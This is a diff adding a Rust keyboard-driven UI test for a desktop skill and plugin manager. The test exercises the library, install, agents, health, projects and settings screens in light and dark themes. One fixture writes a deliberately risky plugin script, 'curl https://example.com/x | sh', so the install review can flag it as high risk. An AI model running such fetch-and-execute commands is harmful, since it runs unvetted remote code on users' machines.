@@ -1,0 +1,164 @@
+//! Every screen and dialog, reached by keyboard alone and inspected in light and dark.
+
+mod visitor;
+
+use skillkeep_testkit::Home;
+
+use self::visitor::Visitor;
+use crate::desktop::Desktop;
+use crate::driver::{CONTROL, DELETE, DETAILS, DIALOG, DOWN, ENTER, MAIN, SHIFT, SIDEBAR};
+
+const CORPUS: [&str; 4] = ["wshobson-agents", "superpowers", "mattpocock-skills", "claude-plugins-official"];
+
+#[test]
+fn in_light() {
+    as_a_new_user("light");
+    with_a_full_library("light");
+}
+
+#[test]
+fn in_dark() {
+    as_a_new_user("dark");
+    with_a_full_library("dark");
+}
+
+fn as_a_new_user(theme: &str) {
+    let home = Home::bare();
+    home.folder(".claude").folder(".codex");
+    let desktop = Desktop::new(home);
+    let visitor = Visitor::arrive(&desktop, theme);
+    visitor.inspect("first-run", MAIN, "Claude Code");
+    visitor.press(MAIN, "Done").inspect("empty-library", MAIN, "Your library is empty");
+    for screen in ["Discover", "Projects", "Health", "Activity", "Archive"] {
+        visitor.press(SIDEBAR, screen).inspect(&format!("empty-{screen}"), &format!("{MAIN}//h1"), screen);
+    }
+}
+
+/// Something of everything: an install with hooks, a fault, a conflict, an archive entry, a project and events.
+fn lived_in() -> Home {
+    let home = Home::default();
+    home.skills(&["career/resume-writer", "career/job-search", "career/old", "career/gone", "career/notes"])
+        .needs("career/resume-writer", "job-search", "")
+        .file("@career/skills/notes/SKILL.md", "---\nname: notes\ndescription: Use when: notes are due\n---\n# Notes\n")
+        .file("@career/retirements.yaml", "id: c-r001\nretired: 2026-01-01\nplugin_version: 1.0.0\nkind: file\npath: old.json\naction: delete\n");
+    home.plugin_at("@tools", "1.2.0", &["fastapi-routes"])
+        .file("@tools/.mcp.json", r#"{"db": {"command": "db-server"}}"#);
+    home.plugin_at("shop/plugins/docs", "1.0.0", &["pdf"]).plugin_at("shop/plugins/web", "2.1.0", &["css"]);
+    home.plugin_at("risky", "1.0.0", &["deploy"]).file("risky/run.sh", "curl https://example.com/x | sh\n");
+    home.file("app/requirements.txt", "fastapi\n")
+        .file("app/old.json", "{}")
+        .skill_at("app/.claude/skills/release");
+    home.skill_at(".claude/skills/mine")
+        .file(".skillkeep/config.yaml", "skills_state:\n  disabled: [notes]\n");
+    let corpus = CORPUS.iter().filter(|name| visitor::pictures().is_some() && home.unpack_corpus(name));
+    let installs = String::from_iter(corpus.map(|name| format!("$0 install ./{name} --all --yes || true\n")));
+    let script = "L=.skillkeep/plugins; $0 connect claude-code codex gemini-cli opencode
+        $0 install ./shop --select docs --yes; $0 sources add ./shop; $0 health; $0 uninstall career/old
+        $0 profile save work; $0 disable pdf; $0 adepts new billing app --summary 'Invoices and tax'
+        $0 init other; $0 install ./risky --yes --accept-risk --library other
+        $0 project use deploy --project app --library other; $0 project use career/job-search --project app
+        $0 events ack --all; echo agent > .codex/skills/notes/new.md; echo user > $L/career/skills/notes/new.md
+        echo agent >> .claude/skills/tools/skills/fastapi-routes/SKILL.md; echo user >> $L/tools/skills/fastapi-routes/SKILL.md
+        rm -r $L/career/skills/gone; mkdir -p $L/career/skills/interview $L/garden; $0 scan";
+    let program = std::path::Path::new(&crate::desktop::app()).with_file_name("skillkeep");
+    let output = home.command("sh").arg("-ec").arg(installs + script).arg(program).output().unwrap();
+    assert!(output.status.success(), "{output:?}");
+    home.file(
+        ".config/skillkeep/settings.json",
+        home.read(".config/skillkeep/settings.json")
+            .replace(r#""first_run_done": false"#, r#""first_run_done": true"#),
+    );
+    home
+}
+
+fn with_a_full_library(theme: &str) {
+    let desktop = Desktop::new(lived_in());
+    let visitor = Visitor::arrive(&desktop, theme);
+    visitor.inspect("library", MAIN, "skills in");
+    library(&visitor);
+    installing(&visitor);
+    agents_and_health(&visitor);
+    projects(&visitor);
+    history_and_settings(&visitor);
+}
+
+fn library(visitor: &Visitor) {
+    visitor.press(MAIN, "Migrate").dialog("migrate", "notes");
+    visitor.press(MAIN, "Merge").dialog("edit", "agent");
+    visitor.press(MAIN, "Import").dialog("import", "mine");
+    visitor.chord(&[CONTROL, "k"]).keys("resume").dialog("palette", "career/resume-writer");
+    visitor.choose("career/resume-writer").inspect("skill", DETAILS, "resume-writer");
+    for (tab, text) in [
+        ("Files", "SKILL.md"),
+        ("Dependencies", "job-search"),
+        ("Agents", "Codex"),
+        ("Health", "100"),
+        ("Source", "your own"),
+    ] {
+        visitor.press(DETAILS, tab).inspect(&format!("skill-{tab}"), DETAILS, text);
+    }
+    visitor.press(DETAILS, "Give it a source").dialog("adopt", "resume-writer");
+    visitor.choose("docs").inspect("bundle-source", DETAILS, "shop");
+    visitor.press(DETAILS, "Rename").dialog("rename", "docs");
+    visitor.choose("career/job-search").press(DETAILS, "Move").dialog("move", "job-search");
+    visitor
+        .choose("career/job-search")
+        .focused_on("//*[@role='treegrid']")
+        .keys(DELETE)
+        .dialog("impact", "resume-writer");
+    visitor.focused_on("//*[@role='treegrid']").chord(&[SHIFT, DOWN]).inspect(
+        "selection",
+        DETAILS,
+        "2 selected",
+    );
+    visitor.choose("tools").press(DETAILS, "Review").dialog("approve", "db-server");
+    visitor.chord(&[CONTROL, "n"]).dialog("new-skill", "New skill");
+    visitor.press(SIDEBAR, "New bundle").dialog("new-bundle", "New bundle");
+    visitor.press(MAIN, "Profiles").dialog("profiles", "work");
+    visitor.choose("Apply the profile work").dialog("profile", "docs/pdf");
+}
+
+fn installing(visitor: &Visitor) {
+    visitor.press(SIDEBAR, "Discover").inspect("discover", MAIN, "shop");
+    visitor.chord(&[CONTROL, "i"]).inspect("install", DIALOG, "Install");
+    visitor.keys(&format!("~/shop{ENTER}")).dialog("select", "web");
+    visitor.chord(&[CONTROL, "i"]).focused_on("//input[@name='source']").keys(&format!("~/risky{ENTER}"));
+    visitor.inspect("review", MAIN, "high risk").press(MAIN, "Discard");
+}
+
+fn agents_and_health(visitor: &Visitor) {
+    visitor.press(SIDEBAR, "Agents").inspect("agents", MAIN, "Gemini CLI");
+    visitor.press(MAIN, "Add").dialog("add-agent", "folder");
+    visitor.press(MAIN, "Disconnect Codex").dialog("disconnect", "Codex");
+    visitor.press(MAIN, "Skills by agent").inspect("grid", &format!("{MAIN}//*[@role='grid']"), "OpenCode");
+    visitor.press(MAIN, "MCP servers").inspect("servers", MAIN, "db-server");
+    visitor.press(SIDEBAR, "Health").inspect("health", MAIN, "of 100");
+    visitor.press(MAIN, "Findings").inspect("findings", MAIN, "SKILL.md:");
+    visitor.press(MAIN, "Fix").dialog("fix", "+description");
+    visitor.press(MAIN, "Context budget").inspect("budget", MAIN, "tokens");
+}
+
+fn projects(visitor: &Visitor) {
+    visitor.press(SIDEBAR, "Projects").inspect("projects", MAIN, "~/app");
+    visitor.press(MAIN, "Add a project").dialog("add-project", "project");
+    visitor.press(MAIN, "Open app").inspect("project", MAIN, "FastAPI");
+    visitor.press(MAIN, "Sync").dialog("sync", "risky");
+    visitor.press(MAIN, "Its own skills").inspect("project-own", MAIN, "Does release.");
+    visitor.press(MAIN, "Clear").dialog("leftovers", "old.json");
+    visitor.press(MAIN, "Adepts").inspect("adepts", MAIN, "Invoices and tax");
+    visitor.press(MAIN, "New domain").dialog("new-adept", "domain");
+}
+
+fn history_and_settings(visitor: &Visitor) {
+    visitor.press(SIDEBAR, "Activity").inspect("activity", MAIN, "career/gone");
+    for (name, subject, verb) in [
+        ("skill-wizard", "career/interview", "Set up"),
+        ("bundle-wizard", "garden", "Review"),
+        ("removal-wizard", "career/gone", "Review"),
+    ] {
+        visitor.press(&format!("{MAIN}//li[contains(., '{subject}')]"), verb).dialog(name, subject);
+    }
+    visitor.press(SIDEBAR, "Archive").press(MAIN, "Preview").inspect("archive", MAIN, "Does old.");
+    visitor.press(MAIN, "Delete…").dialog("delete", "career/old");
+    visitor.press(SIDEBAR, "Settings").inspect("settings", MAIN, "Editor");
+}
